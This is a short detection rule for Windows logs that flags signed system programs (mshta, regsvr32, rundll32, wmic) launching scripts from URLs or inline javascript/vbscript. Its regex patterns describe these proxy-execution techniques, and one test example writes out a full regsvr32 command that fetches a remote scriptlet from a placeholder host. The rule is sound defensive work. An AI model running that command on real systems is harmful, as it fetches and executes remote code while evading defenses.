title: Remote script run through a system program
id: 14548ca3-2149-4c6f-94ac-5d65a4370a3a
description: >-
  A signed Windows program was made to run a script from the network or its own command line.
level: high
tags: [attack.defense-evasion, attack.t1218.005, attack.t1218.010, attack.t1218.011]
logsource:
  product: windows
  category: process_creation
detection:
  selection:
    CommandLine|re|i:
      - mshta\S*\s+"?(?:https?:|javascript:|vbscript:)
      - 'regsvr32.*[-/]i:\s*"?https?:'
      - 'rundll32\S*\s+"?javascript:'
      - 'wmic.*/format:\s*"?https?:'
  condition: selection
examples:
  match:
    - host.os.type: windows
      process.command_line: regsvr32 /s /u /i:http://x.example/a.sct scrobj.dll
  miss:
    - host.os.type: windows
      process.command_line: regsvr32 /s C:\App\lib.dll
